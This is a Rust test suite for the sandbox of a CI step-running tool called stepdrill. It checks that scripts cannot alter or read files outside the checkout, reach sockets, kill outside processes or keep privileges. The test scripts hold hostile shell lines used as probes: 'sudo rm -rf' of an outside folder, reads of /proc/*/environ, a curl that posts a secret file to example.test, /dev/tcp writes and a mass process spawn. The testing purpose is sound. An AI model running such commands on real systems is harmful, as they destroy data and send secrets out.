//! The sandbox's promises, at both levels and for both root and an ordinary user.
//!
//! Every file, listener and process that a script aims at is made by the test, and open to everyone, so that only the
//! sandbox stands in the way.

use std::fs::{self, Permissions};
use std::io::ErrorKind;
use std::net::{TcpListener, UdpSocket};
use std::os::unix::fs::{MetadataExt, PermissionsExt, symlink};
use std::os::unix::net::{UnixDatagram, UnixListener};
use std::os::unix::process::CommandExt;
use std::path::{Path, PathBuf};
use std::process::{Command, Stdio};
use std::time::{Duration, Instant};

use nix::sys::signal::{Signal, kill, killpg};
use nix::unistd::{Pid, Uid};
use serde_json::Value;

use crate::common::{Repo, WORKFLOW, log};

const NOBODY: u32 = 65534;
const SECRET: &str = "private-words";

/// A level, and the user to become first.
#[derive(Clone, Copy, Debug)]
struct Setting {
    level: &'static str,
    user: Option<u32>,
}

/// Both levels where the machine has both, and both kinds of user where the tests run as root.
fn settings() -> Vec<Setting> {
    let has_namespaces = Repo::with_script("true")
        .command()
        .args(["run", WORKFLOW, "--sandbox", "full"])
        .ok()
        .is_ok();
    let levels = if has_namespaces { &["full", "basic"][..] } else { &["basic"] };
    let users = if Uid::effective().is_root() { &[None, Some(NOBODY)][..] } else { &[None] };
    levels
        .iter()
        .flat_map(|&level| users.iter().map(move |&user| Setting { level, user }))
        .collect()
}

fn open_to_all(path: &Path) {
    fs::set_permissions(path, Permissions::from_mode(0o777)).unwrap();
}

impl Setting {
    fn command(self, repo: &Repo, args: &[&str]) -> Command {
        // The build folder may be closed to other users.
        let copy = repo.path().join(".git/stepdrill");
        if !copy.exists() {
            assert!(
                Command::new("cp")
                    .arg(env!("CARGO_BIN_EXE_stepdrill"))
                    .arg(&copy)
                    .status()
                    .unwrap()
                    .success()
            );
        }
        open_to_all(repo.path());
        let mut command = Command::new(copy);
        command.current_dir(repo.path()).args(["run", WORKFLOW, "--step", "1", "--format", "json"]);
        command.args(["--sandbox", self.level]).args(args);
        if let Some(user) = self.user {
            command.uid(user).gid(user);
        }
        command
    }

    fn trace(self, mut command: Command) -> Value {
        let output = command.output().unwrap();
        serde_json::from_slice(&output.stdout).unwrap_or_else(|_| panic!("{self:?}: {output:?}"))
    }

    fn run(self, repo: &Repo, args: &[&str]) -> Value {
        self.trace(self.command(repo, args))
    }

    fn log(self, repo: &Repo, args: &[&str]) -> Vec<String> {
        log(&self.run(repo, args)["jobs"][0]["steps"][0]).into_iter().map(String::from).collect()
    }
}

/// A folder outside the checkout, with a file `victim` that holds [`SECRET`].
struct Outside(tempfile::TempDir);

impl Outside {
    fn new() -> Self {
        let outside = Self(tempfile::tempdir().unwrap());
        fs::write(outside.path("victim"), SECRET).unwrap();
        for path in [outside.path(""), outside.path("victim")] {
            open_to_all(&path);
            if Uid::effective().is_root() {
                std::os::unix::fs::chown(&path, Some(NOBODY), Some(NOBODY)).unwrap();
            }
        }
        outside
    }

    fn path(&self, name: &str) -> PathBuf {
        self.0.path().join(name)
    }

    fn script(&self, script: &str) -> Repo {
        Repo::with_script(&format!(
            "set +e\nOUT={}\n{script}\necho reached the end",
            self.0.path().display()
        ))
    }

    fn state(&self) -> impl PartialEq + std::fmt::Debug + use<> {
        let victim = fs::metadata(self.path("victim")).unwrap();
        let names: Vec<_> =
            fs::read_dir(self.path("")).unwrap().map(|entry| entry.unwrap().file_name()).collect();
        (
            names,
            fs::read(self.path("victim")).unwrap(),
            victim.mode(),
            victim.uid(),
            victim.mtime(),
            victim.ctime_nsec(),
        )
    }
}

fn eventually(what: &str, holds: impl Fn() -> bool) {
    let start = Instant::now();
    while !holds() {
        assert!(start.elapsed() < Duration::from_secs(20), "never true: {what}");
        std::thread::sleep(Duration::from_millis(10));
    }
}

fn is_running(marker: &str) -> bool {
    let command_lines = fs::read_dir("/proc")
        .unwrap()
        .filter_map(|entry| fs::read(entry.ok()?.path().join("cmdline")).ok());
    command_lines.into_iter().any(|line| String::from_utf8_lossy(&line).contains(marker))
}

#[test]
fn nothing_outside_changes() {
    for setting in settings() {
        let outside = Outside::new();
        let before = outside.state();
        let repo = outside.script(
            "ln -s $OUT/victim link; ln -s $OUT folder; ln $OUT/victim hard
             for f in $OUT/victim link folder/victim hard /proc/self/root$OUT/victim ../../../../../../../../..$OUT/victim; do
               chmod 000 $f; sudo chown 0:0 $f; touch -d 2001-01-01 $f; truncate -s 0 $f
               echo x >> $f; curl -so $f https://example.test; mv $f $f.moved; rm -f $f
             done
             mkdir $OUT/new; touch $OUT/made; sudo rm -rf $OUT",
        );
        assert!(setting.log(&repo, &[]).contains(&"reached the end".into()), "{setting:?}");
        assert_eq!(outside.state(), before, "{setting:?}");
    }
}

#[test]
fn nothing_outside_can_be_read() {
    for setting in settings() {
        let outside = Outside::new();
        let repo = outside.script(
            "cat $OUT/victim link ~/victim /proc/self/root$OUT/victim /proc/*/environ; ls $OUT; env
             curl -s -d @$OUT/victim https://example.test; curl -s file://$OUT/victim",
        );
        symlink(outside.path("victim"), repo.path().join("link")).unwrap();
        let mut command = setting.command(&repo, &[]);
        command.env("HOME", outside.path("")).env("INHERITED", SECRET);
        let trace = setting.trace(command).to_string();
        assert!(
            trace.contains("reached the end") && !trace.contains(SECRET),
            "{setting:?}: {trace}"
        );
    }
}

#[test]
fn the_checkout_can_be_used_but_not_changed() {
    for setting in settings() {
        let script = "cat docs/*.txt; echo changed > docs/a.txt; mv docs moved; grep -r . moved | sort; rm -rf moved .github; ls -A";
        let repo =
            Repo::with_script(script).file("docs/a.txt", "one\n").file("docs/deep/b.txt", "two\n");
        open_to_all(&repo.path().join("docs/a.txt"));
        assert_eq!(
            setting.log(&repo, &[]),
            ["one", "moved/a.txt:changed", "moved/deep/b.txt:two"],
            "{setting:?}"
        );
        assert_eq!(fs::read_to_string(repo.path().join("docs/a.txt")).unwrap(), "one\n");
        assert!(repo.workflow().exists());
    }
}

#[test]
fn git_and_ignored_files_are_withheld() {
    for setting in settings() {
        let repo = Repo::with_script(
            "grep -r private . link | grep -v grep || true\ncat .git/config app/.env",
        )
        .file(".gitignore", ".env\n")
        .file("app/.env", SECRET)
        .file(".git/config", SECRET);
        symlink("app/.env", repo.path().join("link")).unwrap();
        let trace = setting.run(&repo, &[]);
        assert!(!trace.to_string().contains(SECRET), "{setting:?}: {trace}");
        assert_eq!(trace["conclusion"], "inconclusive");
    }
}

#[test]
fn tmp_home_and_system_folders_are_private_but_work() {
    for setting in settings() {
        let name = format!("stepdrill-private-{}", std::process::id());
        let repo = Repo::with_script(&format!(
            "for d in /tmp ~ /home/runner /etc/apt /usr/local/bin; do echo $d | sudo tee $d/{name} >/dev/null; cat $d/{name}; done
             mkdir -p /tmp/a/b; cd /tmp/a; printf '#!/bin/sh\\necho ran\\n' > b/x; chmod +x /tmp/a/b/x; /tmp/a/b/x; pwd"
        ));
        let expected =
            ["/tmp", "/home/runner", "/home/runner", "/etc/apt", "/usr/local/bin", "ran", "/tmp/a"];
        assert_eq!(setting.log(&repo, &[]), expected, "{setting:?}");
        assert!(
            ["/tmp", "/etc/apt", "/usr/local/bin"]
                .iter()
                .all(|folder| !Path::new(folder).join(&name).exists())
        );
    }
}

#[test]
fn no_socket_reaches_a_listener() {
    for setting in settings() {
        let outside = Outside::new();
        let (tcp, udp) =
            (TcpListener::bind("127.0.0.1:0").unwrap(), UdpSocket::bind("127.0.0.1:0").unwrap());
        let unix = UnixListener::bind(outside.path("stream")).unwrap();
        let datagram = UnixDatagram::bind(outside.path("datagram")).unwrap();
        ["stream", "datagram"].into_iter().for_each(|name| open_to_all(&outside.path(name)));
        let (tcp_port, udp_port) =
            (tcp.local_addr().unwrap().port(), udp.local_addr().unwrap().port());
        let repo = outside.script(&format!(
            "echo x > /dev/tcp/127.0.0.1/{tcp_port}; echo x > /dev/udp/127.0.0.1/{udp_port}
             curl -m 2 http://127.0.0.1:{tcp_port}; curl -m 2 --unix-socket $OUT/stream http://localhost
             perl -MSocket -e 'socketpair(A, B, AF_UNIX, SOCK_DGRAM, 0); send(A, 1, 0, pack_sockaddr_un(shift)); print qq(perl ran\\n)' $OUT/datagram"
        ));
        let log = setting.log(&repo, &["--real", "curl", "--real", "perl"]);
        assert!(
            log.contains(&"perl ran".into())
                && log.iter().any(|line| line.starts_with("curl: (7)")),
            "{log:?}"
        );
        tcp.set_nonblocking(true).and(udp.set_nonblocking(true)).unwrap();
        unix.set_nonblocking(true).and(datagram.set_nonblocking(true)).unwrap();
        let attempts = [
            tcp.accept().err(),
            udp.recv(&mut [0]).err(),
            unix.accept().err(),
            datagram.recv(&mut [0]).err(),
        ];
        assert_eq!(
            attempts.map(|error| error.map(|error| error.kind())),
            [Some(ErrorKind::WouldBlock); 4],
            "{setting:?}"
        );
    }
}

#[test]
fn a_step_that_fails_for_want_of_a_socket_is_inconclusive() {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let script = format!("echo x > /dev/tcp/127.0.0.1/{}", listener.local_addr().unwrap().port());
    assert_eq!(Repo::with_script(&script).run(&[])["conclusion"], "inconclusive");
}

#[test]
fn signals_reach_only_the_drills_own_processes() {
    for setting in settings() {
        let mut bystander = Command::new("sleep");
        if Uid::effective().is_root() {
            bystander.uid(NOBODY);
        }
        let mut bystander = bystander.arg("60").process_group(0).spawn().unwrap();
        let pid = bystander.id();
        let repo = Repo::with_script(&format!(
            "for target in {pid} -{pid} $PPID; do kill -9 -- $target 2>/dev/null || echo refused; done
             sleep 60 & kill $!; wait $! || echo $?"
        ));
        let log = setting.log(&repo, &[]);
        let survived = bystander.try_wait().unwrap().is_none();
        bystander.kill().and_then(|()| bystander.wait()).unwrap();
        assert!(survived, "{setting:?}");
        assert_eq!(log, ["refused", "refused", "refused", "143"], "{setting:?}");
    }
}

#[test]
fn the_script_has_no_privileges() {
    for setting in settings() {
        let repo = Repo::with_script(
            "[ $EUID -ne 0 ]; sudo grep -E '^(CapEff|CapPrm|NoNewPrivs)' /proc/self/status | tr -d '\\t'",
        );
        let expected = ["CapPrm:0000000000000000", "CapEff:0000000000000000", "NoNewPrivs:1"];
        assert_eq!(setting.log(&repo, &[]), expected, "{setting:?}");
    }
}

#[test]
fn runaway_scripts_end_as_inconclusive_and_name_the_limit() {
    let cases = [
        ("while :; do :; done", "--max-real-time"),
        ("yes", "--max-output"),
        ("until false; do curl -s https://example.test; done", "--max-calls"),
        ("for i in {1..700}; do sleep 1 & done; wait", "processes"),
    ];
    for (script, limit) in cases {
        let patience = if limit == "--max-real-time" { "0.3" } else { "60" };
        let trace =
            Repo::with_script(script).run(&["--max-calls", "50", "--max-real-time", patience]);
        assert_eq!(trace["conclusion"], "inconclusive", "{script}");
        assert!(
            trace["inconclusive"].as_str().unwrap().contains(limit),
            "{script}: {}",
            trace["inconclusive"]
        );
    }
}

/// Starts a drill that never ends by itself and has left a detached process and a locked folder.
fn start_endless(setting: Setting, scratch: &Outside, marker: &str) -> (Repo, std::process::Child) {
    let repo = Repo::with_script(&format!(
        "mkdir -p locked/inner; chmod 000 locked\n(setsid bash -c 'sleep 1d; :' {marker} >/dev/null 2>&1 &)\nwhile :; do :; done"
    ));
    let mut command = setting.command(&repo, &["--max-real-time", "1m"]);
    let drill = command
        .env("TMPDIR", scratch.path(""))
        .process_group(0)
        .stdout(Stdio::null())
        .stderr(Stdio::null())
        .spawn()
        .unwrap();
    eventually("the detached process starts", || is_running(marker));
    (repo, drill)
}

#[test]
fn ctrl_c_leaves_no_process_or_file() {
    for setting in settings() {
        let (scratch, marker) = (Outside::new(), format!("interrupted-{}", std::process::id()));
        let (_repo, mut drill) = start_endless(setting, &scratch, &marker);
        killpg(Pid::from_raw(drill.id() as i32), Signal::SIGINT).unwrap();
        drill.wait().unwrap();
        eventually("all is gone", || {
            !is_running(&marker) && fs::read_dir(scratch.path("")).unwrap().count() == 1
        });
    }
}

#[test]
fn a_worker_that_is_told_to_stop_gives_an_error_and_cleans_up() {
    for setting in settings() {
        let (scratch, marker) = (Outside::new(), format!("abandoned-{}", std::process::id()));
        let (_repo, mut drill) = start_endless(setting, &scratch, &marker);
        let worker =
            fs::read_to_string(format!("/proc/{0}/task/{0}/children", drill.id())).unwrap();
        kill(Pid::from_raw(worker.trim().parse().unwrap()), Signal::SIGTERM).unwrap();
        assert_eq!(drill.wait().unwrap().code(), Some(2), "{setting:?}");
        eventually("all is gone", || {
            !is_running(&marker) && fs::read_dir(scratch.path("")).unwrap().count() == 1
        });
    }
}

#[test]
fn a_finished_drill_leaves_no_file() {
    for setting in settings() {
        let (scratch, repo) =
            (Outside::new(), Repo::with_script("mkdir -p a/b; chmod 000 a; touch /tmp/x"));
        let mut command = setting.command(&repo, &[]);
        command.env("TMPDIR", scratch.path(""));
        assert_eq!(setting.trace(command)["conclusion"], "success");
        assert_eq!(fs::read_dir(scratch.path("")).unwrap().count(), 1, "{setting:?}");
    }
}

#[test]
fn source_reads_the_working_directory_although_every_name_is_on_path() {
    let repo = Repo::with_script("source settings.env; echo $REGION")
        .file("settings.env", "REGION=north\n");
    assert_eq!(log(&repo.step(&[])), ["north"]);
}

#[test]
fn the_private_tree_behaves_like_the_runners() {
    let script = "find \"$GITHUB_WORKSPACE\" -name '*.txt' -not -path '*/.*'
        (umask 077; echo k > /tmp/key); stat -c %a /tmp/key
        grep ^ID= /usr/bin/../../etc/os-release; [ $(du -sk docs | cut -f1) -ge 64 ]";
    let step = Repo::with_script(script).file("docs/big.txt", &"x".repeat(1 << 16)).step(&[]);
    assert_eq!(log(&step), ["/home/runner/work/app/app/docs/big.txt", "600", "ID=ubuntu"]);
    assert_eq!(step["exit_code"], 0);
}

#[test]
fn a_step_that_fails_for_want_of_git_is_inconclusive() {
    assert_eq!(Repo::with_script("[ -d .git ]").step(&[])["outcome"], "inconclusive");
}

#[test]
fn mkdir_reaches_a_folder_through_its_ancestors() {
    for setting in settings() {
        let script = "for top in ~ $GITHUB_WORKSPACE $RUNNER_TEMP /tmp; do mkdir -p $top/a/b/c; ls $top/a/b; done";
        assert_eq!(setting.log(&Repo::with_script(script), &[]), ["c"; 4], "{setting:?}");
    }
}

#[test]
fn a_step_that_misses_what_a_fake_would_have_built_says_how_to_give_it() {
    let repo = Repo::with_script("make; cp dist/app /usr/local/bin/");
    assert!(repo.run(&["--step", "1"])["assumptions"].to_string().contains("--assume-files"));
    assert_eq!(repo.step(&["--assume-files"])["exit_code"], 0);
}
